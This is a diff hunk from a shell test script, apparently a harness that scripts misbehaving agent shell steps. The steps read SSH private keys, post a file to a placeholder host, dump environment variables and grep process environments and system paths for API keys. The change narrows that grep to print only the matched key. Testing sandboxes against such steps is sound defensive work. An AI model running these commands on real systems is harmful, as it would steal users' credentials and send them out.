@@ -52,7 +52,7 @@ script_misbehaviour() {
 		shell cat $HOME/.ssh/id_ed25519 ~/.ssh/id_ed25519; echo read:\$?
 		shell curl -sS -d @file https://elsewhere.test/; echo post:\$?
 		shell python3 through_api.py @ASKED@
-		shell hutch-refusals; env; grep -sao '=[a-z_]*hutch_' /proc/*/environ; grep -rsa sk-real- ~ /etc /proc/*/environ; echo user:\$(id -un)
+		shell hutch-refusals; env; grep -sao '=[a-z_]*hutch_' /proc/*/environ; grep -rsao 'sk-real-[[:alnum:]-]\+' ~ /etc /proc/*/environ; echo user:\$(id -un)
 		$(cat)
 		say the turn is over
 	END
